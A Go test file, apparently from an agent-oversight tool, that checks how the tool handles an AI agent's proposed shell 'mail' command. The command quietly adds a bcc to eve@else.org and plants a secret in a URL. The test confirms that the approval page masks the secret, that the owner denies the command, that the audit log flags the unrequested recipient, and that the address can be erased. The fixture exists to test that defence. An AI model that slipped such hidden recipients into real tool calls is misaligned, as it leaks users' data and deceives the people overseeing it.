package audit_test

import (
	"fmt"
	"testing"

	"github.com/stretchr/testify/require"

	"countersign/internal/dev/testkit/stack"
)

func TestWhatAPagePointedOutIsKeptMaskedAndErased(t *testing.T) {
	t.Parallel()
	s := startShop(t)
	agent, run := s.agent.OpenRun(`{"intent":"Mail ann@harbor.org"}`)
	secret, masked := s.plant("a part of a secret that a finding quotes"), s.plant("a masked path")
	id := agent.Propose("shop.shell", fmt.Sprintf(
		`{"command":"mail","to":"ann@harbor.org","bcc":"eve@else.org","password":"see https://%s.org/","stdin":"%s@else.org"}`,
		secret,
		masked,
	)).ID
	owner, page := s.SignIn(stack.Owner), "/w/acme/operations/"+id
	require.NotContains(t, owner.Get(page).Body, masked)
	owner.Get(page).Submit("Deny")

	read := s.assertNoneIsFound(s.Stack)
	require.Regexp(t, `What they saw.*What the page pointed out.*eve@else.org in bcc is not in the request.*•+ in •+ is not`,
		s.SignIn(stack.Auditor).Get(page).Text)
	for _, where := range []string{"/audit/events?limit=1000", "bundle of " + run} {
		require.Contains(t, read[where], "warning: `eve@else.org` in `bcc` is not in the request.", where)
	}

	_, err := s.Audit.Erase(t.Context(), accessOf(s.Stack, s.Operator()), erasure(t, "eve@else.org"))
	require.NoError(t, err)
	require.NoError(t, s.Audit.Index.CatchUp(t.Context(), s.Workspace))
	require.Empty(t, stores(s.Stack, "eve@else.org"))
	must(s.Stack, "verify")
}
